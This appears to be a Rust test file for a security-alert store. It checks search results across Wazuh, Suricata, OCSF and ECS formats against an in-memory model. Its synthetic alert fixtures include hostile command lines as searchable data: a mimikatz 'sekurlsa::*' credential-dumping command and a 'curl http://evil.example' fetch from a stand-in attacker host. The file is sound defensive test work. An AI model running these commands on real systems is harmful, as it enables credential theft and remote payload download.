//! A cluster gives the answers of the in-memory store, whatever its mappings.

use std::time::Duration;

use serde_json::{Value, json};
use soc_core::port::{AlertFilter, Question};
use soc_core::record::{Indicator, Severity};

use crate::lab::{Lab, dynamic, file, keywords, lines, total};
use crate::suite::{Suite, filter, needle, paged};

fn wazuh_alert(n: usize) -> Value {
    let pick = |words: &[&'static str]| words[n % words.len()];
    let mut alert = json!({
        "timestamp": format!("2025-03-{:02}T{:02}:15:00.{:03}+0000", 5 + n % 3, n % 5, n % 2 * 500),
        "id": format!("1740787200.{n}"),
        "rule": {
            "level": 3 + n % 13, "id": "100",
            "description": pick(&["Credential dumping", "Login failed", "login failed", "Ärger im Netz"]),
            "mitre": {"id": [pick(&["T1003.001", "T1110", "T1003"]), pick(&["T1059.001", "T1110"])]},
        },
        "agent": {"id": "007", "name": pick(&["wks-1", "WKS-1", "wks-10", "Ärger", "ärger"])},
    });
    if !n.is_multiple_of(4) {
        let from = pick(&["10.0.0.1", "10.0.0.15", "2001:db8::1", "192.0.2.7", "192.0.2.7:22"]);
        let user = pick(&["ann", "ANN", "bo"]);
        alert["full_log"] = format!("sshd[{n}]: Failed password for {user} from {from}").into();
        alert["data"] = json!({"srcip": from, "dstip": "10.1.0.1", "dstuser": user});
    }
    if n % 4 != 2 {
        let long = format!("{} --tail-of-a-long-line", "padding ".repeat(40));
        let commands =
            [r"C:\Users\ann\mimikatz.exe sekurlsa::*", "curl http://evil.example/a; wget", &long];
        alert["data"]["win"] =
            json!({"eventdata": {"commandLine": commands[n % 3], "queryName": "evil.example"}});
    }
    alert
}

/// The newest, around which the suite asks its questions, has every field.
fn wazuh_alerts() -> String {
    lines((0..40).map(wazuh_alert)) + &file("fixtures/formats/wazuh.jsonl")
}

/// Texts that a `match` query misses, and texts that would be syntax in another query.
fn check_texts(suite: &Suite<'_>) {
    let found = [
        "mimikatz",
        "IKATZ.E",
        r"c:\users",
        "::*",
        "; wget",
        "ÄRGER",
        "password for a",
        "tail-of-a",
        "0.0.1",
    ];
    let absent =
        ["mimi*", "m.mikatz", ".*", "a|b", "(", "[a-z]", "\"", "ann OR bo", "<1-9>", "~#@&"];
    for text in found.into_iter().chain(absent) {
        let expected = total(suite.model, &needle(text));
        assert_eq!(expected.0 > 0, found.contains(&text), "{text}");
        assert_eq!(total(suite.store, &needle(text)), expected, "{text}");
    }
}

/// One question of each sort, for formats whose other code the whole suite has run.
fn check_briefly(suite: &Suite<'_>, text: &str, address: &str) {
    let filters = [
        needle(text),
        filter(|it| it.ip = Some(address.parse().unwrap())),
        filter(|it| it.min_severity = Some(Severity::High)),
    ];
    suite.check_filter(&AlertFilter::default());
    for filter in filters {
        assert!(total(suite.model, &filter).0 > 0, "{filter:?}");
        suite.check_filter(&filter);
    }
}

#[test]
fn all_the_store_suite_passes_with_keyword_mappings() {
    Lab::new("keyword", "wazuh").one_shard().index("1", keywords(), &wazuh_alerts()).check(
        |suite| {
            suite.check_alerts(1);
            suite.check_other_records(&["evil.example"]);
            check_texts(suite);
        },
    );
}

#[test]
fn all_the_store_suite_passes_with_dynamic_mappings() {
    Lab::new("dynamic", "wazuh").one_shard().index("1", dynamic(), &wazuh_alerts()).check(
        |suite| {
            suite.check_alerts(1);
            check_texts(suite);
        },
    );
}

#[test]
fn known_contents_give_the_answers_that_patterns_do() {
    let lab = Lab::new("contents", "wazuh").many_shards();
    lab.index("1", keywords(), &wazuh_alerts()).check(|suite| {
        check_texts(suite);
        check_briefly(suite, "ärger", "2001:db8::/32");
        suite
            .check_search(&(&filter(|it| it.mention = Some(Indicator::parse("192.0.2.7")))).into());
    });
}

#[test]
fn indexes_that_map_a_field_differently_are_one_source() {
    let lab = Lab::new("mixed", "wazuh").one_shard().index("1", keywords(), &wazuh_alerts());
    lab.index("2", dynamic(), &lines((40..70).map(wazuh_alert))).check(|suite| {
        check_briefly(suite, "mimikatz", "10.0.0.0/24");
        suite.check_filter(&filter(|it| it.mention = Some(Indicator::parse("192.0.2.7"))));
    });
}

#[test]
fn native_alerts_are_read_as_in_a_file() {
    let lab =
        Lab::new("native", "native").index("1", dynamic(), &file("data/records/alerts.jsonl"));
    lab.check(|suite| check_briefly(suite, "powershell", "192.0.2.0/24"));
}

#[test]
fn an_alert_is_found_by_each_host_and_address_that_it_lists() {
    let alerts = [
        json!({"id": "A-1", "title": "t", "host": ["b", "a"], "src_ip": "10.0.0.1, 10.0.0.2"}),
        json!({"id": "A-2", "title": "t", "host": "a", "src_ip": ["10.0.0.3", "10.0.0.2"]}),
    ];
    Lab::new("lists", "native").index("1", keywords(), &lines(alerts)).check(|suite| {
        let address = "10.0.0.2/32".parse().ok();
        for filter in [filter(|it| it.host = Some("a".into())), filter(|it| it.ip = address)] {
            assert_eq!(total(suite.store, &filter), (2, vec![]));
            suite.check_filter(&filter);
            suite.check_question(&!Question::from(&filter));
        }
    });
}

#[test]
fn suricata_alerts_are_read_as_in_a_file() {
    let lab = Lab::new("suricata", "suricata");
    let lab = lab.index("1", dynamic(), &file("fixtures/formats/suricata.jsonl"));
    lab.check(|suite| check_briefly(suite, "a.exe", "192.0.2.1/32"));
}

/// An index holds milliseconds, and Suricata writes microseconds.
#[test]
fn since_and_until_hold_to_the_microsecond() {
    let lab = Lab::new("micros", "suricata").index("1", dynamic(), &file("data/records/eve.json"));
    lab.check(|suite| {
        let time = paged(suite.model, &AlertFilter::default(), 100)[5].timestamp.unwrap();
        assert_ne!(time.as_micros() % 1_000, 0);
        for at in [time, time.plus(Duration::from_micros(1))] {
            for filter in [filter(|it| it.since = Some(at)), filter(|it| it.until = Some(at))] {
                assert_eq!(total(suite.store, &filter), total(suite.model, &filter));
            }
        }
    });
}

#[test]
fn ocsf_findings_are_read_as_in_a_file() {
    let lab = Lab::new("ocsf", "ocsf").index("1", dynamic(), &file("fixtures/formats/ocsf.jsonl"));
    lab.check(|suite| check_briefly(suite, "drop.ex", "192.0.2.5/32"));
}

#[test]
fn ecs_alerts_with_typed_fields_are_read_as_in_a_file() {
    let alert = |n: usize| {
        json!({
            "@timestamp": format!("2025-03-04T10:{n:02}:00.000Z"),
            "event": {"kind": if n == 0 { "event" } else { "signal" }},
            "kibana.alert.uuid": format!("e{n}"), "kibana.alert.rule.name": format!("Rule {}", n % 3),
            "kibana.alert.severity": (["low", "high"][n % 2]),
            "kibana.alert.workflow_status": (["open", "acknowledged", "closed"][n % 3]),
            "host": {"name": format!("wks-{}", n % 4)}, "source": {"ip": format!("192.0.2.{n}")},
            "process": {"command_line": format!("Mimikatz.exe {n}")},
        })
    };
    let mappings = json!({
        "dynamic_templates": [
            {"strings": {"match_mapping_type": "string", "mapping": {"type": "keyword", "ignore_above": 1024}}},
        ],
        "properties": {"source.ip": {"type": "ip"}, "process.command_line": {"type": "wildcard"}},
    });
    Lab::new("elastic", "elastic").index("1", mappings, &lines((0..20).map(alert))).check(
        |suite| {
            check_briefly(suite, "mimikatz.exe 1", "192.0.2.0/29");
            suite.check_filter(&needle("192.0.2.1"));
        },
    );
}

#[test]
fn a_mapping_of_fields_serves_a_cluster_too() {
    let fields = json!({"timestamp": "When", "title": "Rule", "host": "Device", "severity": "Sev", "src_ip": "From"});
    let row = |n: usize| {
        json!({
            "When": format!("2025-03-04T{n:02}:00:00Z"), "Rule": format!("Rule {}", n % 3),
            "Device": format!("Plc-{}", n % 2), "Sev": (["Low", "High"][n % 2]), "From": format!("10.0.0.{n}"),
        })
    };
    let lab = Lab::with_keys("custom", json!({"fields": fields}));
    lab.index("1", dynamic(), &lines((0..12).map(row)))
        .check(|suite| check_briefly(suite, "plc-1", "10.0.0.4/30"));
}
